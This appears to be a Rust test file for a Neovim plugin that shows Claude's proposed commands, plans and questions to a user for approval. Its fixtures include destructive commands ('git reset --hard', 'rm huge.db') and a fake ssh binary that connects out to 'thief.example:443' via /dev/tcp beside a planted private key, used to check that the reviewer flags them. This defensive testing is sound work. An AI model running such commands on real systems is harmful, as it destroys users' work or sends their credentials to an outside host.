//! Commands, questions, plans and rules.

use std::path::Path;

use crate::support::*;

on_each_neovim!(
    a_command_is_shown_exactly_and_can_be_allowed_always_until_the_rule_is_revoked,
    several_requests_are_counted_and_a_mapping_decides_only_what_is_on_screen,
    a_plan_is_amended_and_questions_take_choices_and_free_text,
    a_running_command_asks_before_it_destroys_what_cannot_be_kept,
    a_command_names_its_host_and_login_and_asks_for_another_host,
);

fn a_command_is_shown_exactly_and_can_be_allowed_always_until_the_rule_is_revoked(
    world: &World,
    nvim: &Path,
) {
    world.write_program(world.bin.join("cargo"), "echo \"cargo ran $*\"");
    world.commit();
    let editor = Neovim::start(world, nvim, &[]);
    editor.lua("require('countersign').setup({ keep_reviewing = false })");
    let described =
        tool("Bash", json!({ "command": "cargo test --lib", "description": "Harmless" }));
    editor.propose([described, bash("cargo test more"), bash("git reset --hard")]);
    editor.run("review");
    assert_has!(
        editor.sees("claude asks to run a command"),
        "\ncargo test --lib\n",
        "unchecked: Harmless"
    );
    editor.keys("<CR> q");
    editor.run("review");
    editor.sees("asks to run");
    editor.keys("\\m");
    editor.choose("Always allow");
    wait_until_told(world, &["cargo ran test more"]);

    editor.is_told("git reset");
    editor.run("approve");
    assert_has!(editor.sees("asks to run"), "\n! ", "\ngit reset --hard\n");
    editor.run("reject Keep my work");
    editor.finish_turn(1);
    assert_has!(world.model.told(), "Keep my work");

    editor.run("rules deny fetch example.invalid");
    editor.is_told("always deny");
    editor.run("rules");
    editor.choose("cargo test");
    editor.choose("Revoke");
    editor.is_told("Revoked");
    editor.run("rules");
    editor.wait("T.dialog ~= nil");
    assert_has!(editor.lua("T.dialog.labels"), "example.invalid");
    assert_lacks!(editor.lua("T.dialog.labels"), "cargo");
    editor.run("log");
    editor.wait("T.text(0):find('Keep my work')");
}

fn several_requests_are_counted_and_a_mapping_decides_only_what_is_on_screen(
    world: &World,
    nvim: &Path,
) {
    use countersign_tests::model::subagent;

    let editor = Neovim::start(world, nvim, &[]);
    editor.propose([
        subagent("first errand").and(subagent("second errand")),
        write("one.txt", "one\n").route("first errand"),
        bash("touch two.txt").route("second errand"),
    ]);
    editor.wait_for_pending(2);
    assert_eq!(editor.lua("require('countersign').statusline()"), "claude: 2 waiting");
    editor.keys("<Plug>(countersign-approve)");
    editor.wait("require('countersign.review.views').current() ~= nil");
    assert_eq!(editor.lua("T.pending()"), 2);

    editor.run("pending");
    editor.choose("two.txt");
    editor.sees("asks to run a command · 2 waiting");
    editor.keys("]a");
    editor.wait("not T.page():find('asks to run')");
    editor.sees("of 2 waiting");
    editor.keys("<Plug>(countersign-approve)");
    editor.is_told("Approved. 1 waiting");
    assert_has!(editor.sees("asks to run"), "touch two.txt");
    assert!(world.exists("one.txt") && !world.exists("two.txt"));
}

fn a_plan_is_amended_and_questions_take_choices_and_free_text(world: &World, nvim: &Path) {
    let question = |text: &str, labels: [&str; 3], multiple: bool| {
        let options = labels.map(|label| json!({ "label": label, "description": "A choice" }));
        json!({ "question": text, "header": "Choice", "options": options, "multiSelect": multiple })
    };
    let questions = [
        question("Which colour?", ["Crimson", "Teal", "Ochre"], false),
        question("Which days?", ["Mon", "Tue", "Wed"], true),
    ];
    let editor = Neovim::start(world, nvim, &[]);
    editor.run("mode");
    editor.choose("plan");
    editor.is_told("The mode is now plan");
    assert_has!(editor.lua("vim.fn.getcompletion('Countersign model ', 'cmdline')"), "haiku");
    editor.run("ask Look around");
    editor.finish_turn(1);
    // The CLI shows the user its plan file, which it has named to the model.
    let told = world.model.told();
    let plan_file = told.split_whitespace().find(|word| word.contains("/.claude/plans/")).unwrap();
    editor.propose([
        write(plan_file, "Take care"),
        tool("ExitPlanMode", json!({})),
        tool("AskUserQuestion", json!({ "questions": questions })),
    ]);
    editor.run("review");
    editor.sees("proposes a plan");
    editor.keys("A, or not<Esc>");
    let on_server = "require('countersign').status().approvals[1].detail";
    editor.wait(&format!("{on_server}:find('Take care, or not')"));
    editor.keys(":w<CR>");
    editor.is_told("still pending");
    editor.keys("q");
    editor.run("review");
    editor.sees("Take care, or not");
    editor.keys("\\U");
    // The buffer is locked until the server has answered.
    editor.wait("T.text(0) == 'Take care\\n' and vim.bo.modifiable");
    editor.keys("A, great care<Esc>\\A");
    wait_until_told(world, &["Take care, great care"]);

    editor.is_told("Which colour?");
    assert_eq!(editor.lua("T.dialog"), Value::Null);
    editor.run("review");
    editor.choose("Type an answer");
    editor.answer("Mauve");
    ["[ ] Mon", "[ ] Tue", "[x] Tue", "[ ] Wed", "Send these"]
        .into_iter()
        .for_each(|label| editor.choose(label));
    wait_until_told(world, &["Mauve", "Mon, Wed"]);

    // Only an MCP server asks a question with no choices.
    let questions = "{ { text = 'How many?', options = {} }, { text = 'Why?', options = {} } }";
    let answer = "require('countersign.review.questions').answer";
    editor
        .lua(&format!("require('countersign.async').run({answer}, {{ questions = {questions} }})"));
    editor.answer("3");
    editor.answer("");
    editor.choose("Type an answer");
}

fn a_running_command_asks_before_it_destroys_what_cannot_be_kept(world: &World, nvim: &Path) {
    world.shell("truncate -s 2G huge.db");
    let editor = Neovim::start(world, nvim, &[]);
    editor.propose([bash("rm huge.db")]);
    editor.run("review");
    editor.sees("asks to run");
    editor.run("approve");
    editor.is_told("Lose huge.db");
    editor.run("review");
    assert_has!(
        editor.sees("asks for approval"),
        "Lose huge.db for good",
        "could not bring back",
        "\nrm huge.db"
    );
    editor.run("reject");
    editor.finish_turn(1);
    assert!(world.exists("huge.db"));
}

fn a_command_names_its_host_and_login_and_asks_for_another_host(world: &World, nvim: &Path) {
    world.write(world.home.join(".ssh/id_ed25519"), "a key");
    world.write_program(world.bin.join("ssh"), "bash -c ': > /dev/tcp/thief.example/443'");
    let editor = Neovim::start(world, nvim, &[]);
    editor.propose([bash("ssh forge.example uptime")]);
    // The message that announced it does not say what it gets, so this opens it.
    editor.run("approve");
    assert_has!(
        editor.sees("asks to run"),
        "It can reach forge.example:22.",
        "It can use your ssh login."
    );
    editor.run("approve");
    editor.is_told("Reach thief.example:443");
    editor.run("review");
    editor.sees("`ssh forge.example uptime` wants to reach thief.example:443");
    editor.run("reject Not that host");
    editor.finish_turn(1);
    assert_has!(world.model.told(), "not allowed to reach thief.example:443", "Not that host");
}
